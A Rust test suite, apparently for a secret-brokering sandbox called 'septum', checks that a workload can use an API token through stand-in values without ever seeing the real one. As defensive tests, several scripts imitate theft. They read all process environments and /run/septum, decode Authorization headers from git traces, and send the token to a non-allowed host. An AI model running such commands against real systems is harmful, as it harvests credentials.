//! A token is used without ever being inside.

use crate::world::{TOKEN, World};

const BOUND: &str = "network.allow = ['api.test:*', 'GET other.test']
    secrets.TOKEN = { from = { env = 'TOKEN' }, hosts = ['api.test'] }";

#[test]
fn git_clones_and_pushes_with_a_token_that_appears_nowhere() {
    let world = World::new();
    world.host("git init -q --bare -b main repo.git");
    let script =
        "set -e; git clone -q https://git:$TOKEN@api.test/repo.git clone 2> /dev/null; cd clone
        head -c 3000000 /dev/urandom > large; git add large
        git -c user.name=Test -c user.email=test@example.org commit -qm Pushed
        GIT_TRACE_CURL=/tmp/trace GIT_TRACE_REDACT=0 git push -q origin HEAD:main
        git clone -q https://git:$TOKEN@api.test/repo.git /tmp/again; cmp large /tmp/again/large
        grep -a Authorization: /tmp/trace | cut -d ' ' -f 15- | base64 -di; cat .git/config
        cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline /run/septum/* 2> /dev/null || true";
    let output = world.run(BOUND, script);
    let shown = [output.ok(), &output.err].concat();
    assert_eq!(world.host("git -C repo.git log --format=%s"), "Pushed");
    assert!(shown.contains("git:septum_") && !shown.contains(TOKEN));
    let search = format!("grep -rlsF -e {TOKEN} -e $(printf git:{TOKEN} | base64 -w 0) ~ seen.log");
    assert_eq!(world.host(&search), "seen.log");
    assert!(
        world
            .scene
            .log()
            .iter()
            .any(|r| r["capability"] == "secret.use" && r["decision"] == "allow")
    );
}

#[test]
fn the_real_value_goes_into_key_headers_only() {
    let world = World::new();
    let script = r#"curl -s -H "Authorization: Bearer $TOKEN" https://api.test/a
        curl -s -H "X-Api-Key: $TOKEN" --http1.1 https://api.test/b
        curl -s -A "$TOKEN" "https://api.test/c?$TOKEN" -b session=theirs"#;
    let stand_in = world.sh(BOUND, script).split_once('?').unwrap().1.to_owned();
    let seen = world.seen();
    assert!(seen.contains(&format!("GET /a key=Bearer {TOKEN} ")), "{seen}");
    assert!(seen.contains(&format!("GET /b key={TOKEN} ")), "{seen}");
    assert!(seen.contains(&format!("GET /c?{stand_in} key= cookie= agent={stand_in}")), "{seen}");

    let from_an_earlier_run = format!("curl -s -H 'X-Api-Key: {stand_in}' https://api.test");
    assert!(world.sh(BOUND, &from_an_earlier_run).contains("a different key"));
}

#[test]
fn an_echo_comes_back_with_the_stand_in() {
    let world = World::new();
    let script = r#"for version in --http1.1 --http2; do for path in echo drip gzip deflate; do
            curl -sS --compressed $version -H "X-Api-Key: $TOKEN" https://api.test/$path; echo
        done; done
        curl -si -H "X-Api-Key: $TOKEN" https://api.test/echo https://api.test/trailers | grep -o 'x-key: [^[:space:]]*' | cut -c 8-
        curl -sS -u "me:$TOKEN" https://api.test/echo | cut -c 7- | base64 -d | cut -c 4-; echo $TOKEN"#;
    let echoes = world.sh(BOUND, script);
    let echoes: Vec<_> = echoes.lines().collect();
    assert!(echoes[0].starts_with("septum_"));
    assert_eq!(echoes, [echoes[0]; 12]);

    let unreadable = world.sh(BOUND, r#"curl -sS -H "X-Api-Key: $TOKEN" https://api.test/brotli"#);
    assert!(unreadable.contains("encoded as br"), "{unreadable}");
    assert_eq!(world.sh(BOUND, "python3 stream.py websocket 0"), "101 True\nfake");
    assert!(world.seen().contains(&format!("upgrade websocket key={TOKEN}")));
}

#[test]
fn a_key_that_the_workload_brought_is_refused() {
    let world = World::new();
    let script = r#"ask() { curl -s -o /dev/null -w '%{http_code} ' "$@"; }
        ask -H 'Authorization: Bearer theirs' https://api.test
        ask -H 'X-Api-Key: theirs' -H "Authorization: Bearer $TOKEN" https://api.test
        ask -H "X-Api-Key: $TOKEN" -H 'X-Api-Key: theirs' https://api.test
        ask -u me:theirs http://api.test
        ask 'https://api.test/?access_token=theirs'"#;
    assert_eq!(world.sh(BOUND, script), "403 403 403 403 403");
    assert!(!world.seen().contains("connection"));
    assert_eq!(world.sh(BOUND, "curl -s -u me:theirs https://other.test"), "reached /");
}

#[test]
fn the_real_value_travels_only_over_verified_tls() {
    let mut world = World::new();
    let ask = |scheme| format!(r#"curl -ks -H "X-Api-Key: $TOKEN" {scheme}://api.test"#);
    assert!(world.sh(BOUND, &ask("http")).contains("only over HTTPS"));
    world.set("SSL_CERT_FILE", "");
    assert!(world.sh(BOUND, &ask("https")).contains("UnknownIssuer"));
    assert!(!world.seen().contains("GET"));
}

#[test]
fn a_stand_in_sent_to_another_host_starts_a_takeover() {
    let world = World::new();
    for header in [r#"-H "Authorization: Bearer $TOKEN""#, r#"-u "me:$TOKEN""#] {
        let output = world.run(BOUND, &format!("curl -s {header} https://other.test; sleep 100"));
        output.exits(123).says("stand-in for TOKEN");
    }
    assert!(!world.seen().contains("connection"));
}

#[test]
fn a_file_or_a_command_can_be_the_source() {
    let world = World::new();
    let here = world.host(r"printf '\357\273\277from-a-file\r\n' > token; pwd");
    let keys_sent = |from: &str| {
        let policy = format!(
            "network.allow = ['api.test']\nsecrets.KEY = {{ from = {from}, hosts = ['api.test'] }}"
        );
        let script = r#"ask() { [ "$(curl -sS -H "X-Api-Key: $KEY" https://api.test/echo)" = $KEY ]; }
            ask && sleep 0.2 && ask && echo scrubbed"#;
        assert_eq!(world.sh(&policy, script), "scrubbed");
        let seen = world.seen();
        seen.split(' ').filter_map(|word| word.strip_prefix("key=")).collect::<Vec<_>>().join(" ")
    };
    let counter =
        format!("command = ['sh', '-c', 'cd {here}; echo >> count; echo minted-$(wc -l < count)']");
    assert_eq!(keys_sent(&format!("{{ file = '{here}/token' }}")), "from-a-file from-a-file");
    assert_eq!(keys_sent(&format!("{{ {counter}, ttl = '10m' }}")), "minted-1 minted-1");
    assert_eq!(keys_sent(&format!("{{ {counter}, ttl = '100ms' }}")), "minted-2 minted-3");
}

#[test]
fn a_missing_secret_stops_the_run() {
    let output = World::new().run(&BOUND.replace("env = 'TOKEN'", "env = 'ABSENT'"), "echo ran");
    assert_eq!(output.exits(125).says("ABSENT is not set").out, "");
}

#[test]
fn a_failed_request_is_recorded_once_and_its_commands_words_reach_only_the_person() {
    let mut world = World::new();
    let command = "command = ['sh', '-c', 'echo first >&2; echo please log in >&2; exit 1']";
    let script = r#"for _ in 1 2 3; do curl -s -H "X-Api-Key: $TOKEN" https://api.test; done"#;
    let ran = world.run(&BOUND.replace("env = 'TOKEN'", command), script);
    assert!(ran.says("it said: please log in").ok().contains("sh failed"));
    let log = world.septum(&["log", "--json"]);
    assert!(!ran.out.contains("log in") && !log.contains("log in"));
    assert_eq!(log.matches(r#""outcome":"failed""#).count(), 1);
    assert!(world.septum(&["why"]).starts_with("failed network.connect api.test:443\n"));

    world.set("SSL_CERT_FILE", "");
    world.run(BOUND, "curl -sf https://api.test").says("UnknownIssuer");
    assert!(world.septum(&["why"]).contains("UnknownIssuer"));
}
